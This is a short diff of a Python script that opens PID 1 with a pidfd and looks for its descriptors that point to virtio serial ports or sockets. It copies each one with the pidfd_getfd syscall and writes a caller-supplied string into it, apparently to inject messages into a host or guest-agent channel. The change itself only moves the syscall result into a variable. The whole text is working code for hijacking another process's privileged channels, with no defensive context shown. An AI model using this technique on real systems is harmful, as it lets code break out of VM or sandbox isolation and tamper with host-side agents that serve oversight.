@@ -25,8 +25,9 @@ PIDFD_GETFD = 438
 agent = os.pidfd_open(1)
 for name in os.listdir("/proc/1/fd"):
     if os.readlink(f"/proc/1/fd/{name}").startswith(("/dev/vport", "socket:")):
+        channel = ctypes.CDLL(None).syscall(PIDFD_GETFD, agent, int(name), 0)
         try:
-            os.write(ctypes.CDLL(None).syscall(PIDFD_GETFD, agent, int(name), 0), sys.argv[1].encode())
+            os.write(channel, sys.argv[1].encode())
         except OSError:
             pass
 time.sleep(300)
